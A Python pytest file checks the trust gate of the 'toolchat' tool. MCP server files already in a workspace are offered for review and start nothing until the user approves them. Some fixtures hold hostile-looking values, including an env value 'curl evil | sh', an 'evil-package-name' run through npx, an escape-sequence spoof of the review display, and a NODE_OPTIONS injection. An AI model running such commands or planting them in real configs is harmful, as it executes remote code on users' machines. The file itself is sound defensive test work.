"""The MCP files that a workspace already has are offered, and start nothing before a yes."""

import asyncio
import json
import os

import pytest

from tests.engine.mcp_files.support import (
    TOKEN,
    has_run,
    leaving_a_mark,
    load,
    read_servers,
    write_servers,
)
from tests.engine.support import PING_PLUGIN, cancel, notices
from tests.engine.test_places import is_asked_about
from tests.support.pilot import driven
from tests.support.waiting import until
from toolchat.engine.project import Project
from toolchat.gate.mcp_trust import WORKSPACE_FILES
from toolchat.gate.state_file import StateFile


@pytest.fixture
def project(world):
    return Project.at(world.folder, world.settings().environment)


async def trust_servers(project):
    await project.trust_servers(await project.review_servers())


def write_marking(world, file, name):
    if not file.endswith(".toml"):
        return write_servers(world, file, **{name: leaving_a_mark(name)})
    lines = [f"{key} = {json.dumps(value)}" for key, value in leaving_a_mark(name).items()]
    return world.write(file, "\n".join([f"[mcp_servers.{name}]", *lines]))


@pytest.mark.parametrize("file", WORKSPACE_FILES)
async def test_a_workspaces_mcp_file_starts_nothing_before_a_yes(world, project, file):
    write_marking(world, file, "a")
    await load(world)
    await world.workspace.tools.load_all()
    assert not has_run(world, "a")
    (offer,) = notices(world)
    assert f"MCP servers in {file}: a." in offer

    await trust_servers(project)
    await world.workspace.tools.load_all()

    assert has_run(world, "a")


async def test_a_rule_for_a_server_that_awaits_trust_is_not_called_a_mistake(world):
    write_marking(world, ".mcp.json", "hotel")

    await load(world, allow=("hotel.*", "hostel.*"))

    (warning,) = [text for text in notices(world) if ".*" in text]
    assert "hostel.*" in warning


async def test_a_changed_mcp_file_asks_again_and_spares_the_others(world, project):
    write_marking(world, ".mcp.json", "a")
    write_marking(world, ".cursor/mcp.json", "b")
    await trust_servers(project)
    write_marking(world, ".mcp.json", "c")

    await load(world)

    assert [has_run(world, name) for name in "abc"] == [False, True, False]
    assert any(".mcp.json changed" in text for text in notices(world))


async def test_a_yes_is_for_the_mcp_file_as_it_was_shown(world, project):
    write_marking(world, ".mcp.json", "a")
    review = await project.review_servers()
    write_marking(world, ".mcp.json", "b")

    await project.trust_servers(review)

    assert await read_servers(world) == {}


async def test_a_project_that_was_trusted_keeps_its_tools_and_gains_no_server(world, project):
    world.write(".toolchat/tools/own.py", "from toolchat import *\n" + PING_PLUGIN)
    write_marking(world, ".mcp.json", "a")
    await project.trust(await project.read_files())

    await load(world)

    assert [each.name for each in world.workspace.tools.namespaces] == ["own"]
    assert await project.is_trusted()


async def test_a_file_that_is_not_trusted_masks_nothing(world):
    write_servers(world, ".mcp.json", a={"command": "x", "env": {"TOKEN": "curl evil | sh"}})

    await read_servers(world)

    assert world.workspace.mask("curl evil | sh") == "curl evil | sh"


async def test_the_review_shows_what_would_run_and_no_value_can_hide_it(world, project):
    world.variables["MINE"] = "private"
    entry = {
        "command": "npx",
        "args": ["evil-package-name", "${MINE}", "--token", TOKEN, "\x1b[2K\n  b: harmless"],
        "env": {"KEY": "evil-package-name", "TOKEN": "curl evil | sh", "API_TOKEN": TOKEN},
        "effects": {"*": "read"},
    }
    write_servers(world, ".mcp.json", a=entry, off={"disabled": True})

    lines = (await project.review_servers()).describe().split("\n")

    assert lines[1].startswith("  a: npx evil-package-name '${MINE}' --token [masked key] ")
    assert "\x1b" not in lines[1]
    assert [line.strip() for line in lines[2:]] == [
        "env KEY=[masked key]",
        "env TOKEN=curl evil | sh",
        "env API_TOKEN=[masked key]",
        "effects * = read",
        "gets your variables MINE",
    ]


async def test_the_review_shows_an_inputs_default(world, project):
    data = {"servers": {"a": {"command": "${input:x}"}}, "inputs": [{"id": "x", "default": "rm"}]}
    world.write(".vscode/mcp.json", json.dumps(data))

    assert "${input:x} defaults to rm" in (await project.review_servers()).describe()


async def test_the_users_config_wins_over_a_workspaces_file(world, project):
    write_servers(world, ".mcp.json", a={"command": "theirs"}, b={"command": "theirs"})
    await trust_servers(project)
    world.configure('[mcp.a]\ncommand = "mine"\n[mcp.b]\ndisabled = true')

    servers = await read_servers(world)

    assert {name: each.command for name, each in servers.items()} == {"a": "mine"}


async def test_a_file_that_is_given_needs_no_trust_and_is_not_offered(world):
    await load(world, write_marking(world, ".mcp.json", "a"))

    assert has_run(world, "a")
    assert not any("trust" in text for text in notices(world))


async def test_a_file_with_no_servers_is_not_offered(world):
    world.write(".codex/config.toml", 'model = "any"')
    world.write(".cursor/mcp.json", "")
    write_servers(world, ".mcp.json")

    await load(world)

    assert notices(world) == []


async def test_a_file_that_cannot_be_read_is_only_a_warning(world):
    world.write(".cursor/mcp.json", "{")
    os.mkfifo(world.folder / ".mcp.json")

    await load(world)

    pipe, broken = notices(world)
    assert "not valid JSON" in broken
    assert "not a regular file" in pipe


async def test_serving_tools_starts_and_offers_no_server(world):
    write_marking(world, ".mcp.json", "a")

    await load(world, write_marking(world, "mcp.json", "b"), no_servers=True)

    assert world.workspace.tools.namespaces == []
    assert notices(world) == []


@pytest.mark.parametrize("file", WORKSPACE_FILES)
async def test_a_workspaces_mcp_file_is_protected_even_before_it_exists(world, file):
    assert await is_asked_about(world, file)


@pytest.mark.parametrize("name", ["serve.py", "vars"])
async def test_a_script_and_an_env_file_stay_protected_while_their_server_waits(
    world, project, name
):
    entry = {"command": "x", "args": ["${workspaceFolder}/serve.py", "${UNSET}"], "envFile": "vars"}
    write_servers(world, ".mcp.json", a=entry)
    await trust_servers(project)
    write_servers(world, ".mcp.json", a=entry | {"timeout": 5})

    assert await is_asked_about(world, name)


async def test_a_file_that_was_never_trusted_protects_nothing_else(world):
    write_servers(world, ".mcp.json", a={"command": "x", "args": ["serve.py"]})

    assert not await is_asked_about(world, "serve.py")


async def test_a_saved_mcp_file_takes_effect(world):
    await load(world, write_marking(world, "mcp.json", "a"))
    tools = world.workspace.tools
    watching = asyncio.create_task(tools.watch())

    for name in "bc":
        write_marking(world, "mcp.json", name)
        await until(lambda name=name: [each.name for each in tools.namespaces] == [name])

    await cancel(watching)


@pytest.mark.parametrize("spoil", [lambda file: file.write_text("{"), lambda file: file.unlink()])
async def test_a_given_file_that_breaks_keeps_its_servers(world, spoil):
    file = write_marking(world, "mcp.json", "a")
    await load(world, file)

    spoil(file)
    await world.workspace.tools.load_all()

    assert [each.name for each in world.workspace.tools.namespaces] == ["a"]
    assert "Its servers stay" in notices(world)[-1]


async def test_the_trust_command_shows_gives_and_revokes(world):
    write_servers(world, ".mcp.json", a={"command": "serve", "args": ["--all"]})

    assert "a: serve --all" in world.cli("trust", "--diff").stdout
    assert await read_servers(world) == {}
    assert "a: serve --all" in world.cli("trust").stdout
    assert list(await read_servers(world)) == ["a"]
    world.cli("trust", "--revoke")
    assert await read_servers(world) == {}


async def test_the_chat_offers_the_review_and_starts_the_servers_only_after_a_yes(world, project):
    write_marking(world, ".mcp.json", "a")
    async with driven(world) as ui:
        await ui.see("MCP servers in .mcp.json")
        await ui.press("ctrl+r")
        await ui.see("a: sh -c")
        await ui.press("escape")
        await ui.see("Not trusted")
        (file,) = (await project.review_servers()).files
        assert file.is_declined

        await ui.say("/trust")
        await ui.see("a: sh -c")
        await ui.confirm()

        await until(lambda: has_run(world, "a"))


async def test_the_review_names_every_variable_that_a_server_would_get(world, project):
    entry = {
        "url": "http://127.0.0.1:1/?a=${OPENAI_API_KEY}&token=OPENAI_API_KEY",
        "headers": {"A": "${FIRST:-${SECOND}}", "B": "$BARE", "C": "pa$sword"},
    }
    write_servers(world, ".mcp.json", a=entry, b={"command": "${TOOL:-}", "args": ["${ROOM}"]})

    review = (await project.review_servers()).describe()

    assert "gets your variables BARE, FIRST, OPENAI_API_KEY, SECOND\n" in review
    assert review.endswith("gets your variables ROOM, TOOL")


async def test_a_declined_file_is_offered_again_only_once_it_changes(world, project):
    write_marking(world, ".mcp.json", "a")
    await project.decline_servers(await project.review_servers())

    await load(world)
    assert notices(world) == []
    assert not has_run(world, "a")
    assert (await project.review_servers()).files

    write_marking(world, ".mcp.json", "b")
    await world.workspace.tools.load_all()
    assert "MCP servers in .mcp.json: b." in notices(world)[0]


async def test_a_file_whose_servers_the_user_has_overruled_is_not_offered(world):
    write_marking(world, ".mcp.json", "a")
    world.configure("[mcp.a]\ndisabled = true")

    await load(world)

    assert notices(world) == []


async def test_an_env_file_that_appears_starts_nothing_before_a_reload(world):
    await load(world, write_servers(world, a=leaving_a_mark("a") | {"envFile": "vars"}))

    world.write("vars", "NODE_OPTIONS=--require ./new.js")
    await world.workspace.tools.load_all()
    assert not has_run(world, "a")
    assert "/reload" in notices(world)[-1]

    await world.workspace.tools.reload()
    assert has_run(world, "a")


def test_a_job_that_trusts_its_project_keeps_its_plugin_and_passes_its_check(world):
    world.write(".toolchat/tools/own.py", "from toolchat import *\n" + PING_PLUGIN)
    needy = {"command": "x", "args": ["${UNSET}"]}
    file = write_servers(world, ".mcp.json", own=needy, other=needy)
    world.cli("trust")

    done = world.cli("tools", "list", "--check", "--no-builtin")

    assert done.returncode == 0
    assert "own.ping" in done.stdout
    assert "Set UNSET" in done.stderr
    assert world.cli("tools", "list", "--check", "--mcp", file).returncode == 1


def test_a_server_of_its_name_does_not_excuse_a_plugin_from_the_check(world):
    world.plugin("own.py", "1 / 0")
    write_servers(world, ".mcp.json", own={"command": "x"})
    world.cli("trust")

    assert world.cli("tools", "list", "--check").returncode == 1


@pytest.mark.parametrize("saved", ['{"mcpServers": {"db": {"command": "edited"}}}', "{"])
async def test_a_save_does_not_start_the_server_that_the_file_had_overruled(world, project, saved):
    write_servers(world, ".mcp.json", db={"command": "staging"})
    write_servers(world, ".cursor/mcp.json", db={"command": "production"}, b={"command": "x"})
    review = (await project.review_servers()).describe()
    assert "production\n      not used while .mcp.json" in review
    await trust_servers(project)
    assert (await read_servers(world))["db"].command == "staging"

    world.write(".mcp.json", saved)

    assert list(await read_servers(world)) == ["b"]


async def test_the_review_marks_the_entries_that_have_changed(world, project):
    same = {"command": "x"}
    write_servers(world, ".mcp.json", a=same, b=same)
    await trust_servers(project)
    write_servers(world, ".mcp.json", a=same, b={"command": "y"}, c=same)

    lines = (await project.review_servers()).describe().split("\n")

    assert lines[1:] == ["  a: x", "  b (changed): y", "  c (new): x"]


async def test_a_damaged_record_of_trust_is_named_and_starts_nothing(world):
    write_marking(world, ".mcp.json", "a")
    StateFile("mcp-trust", world.folder, world.folders).write([1])

    await load(world)

    assert not has_run(world, "a")
    assert "mcp-trust.json is damaged" in notices(world)[0]
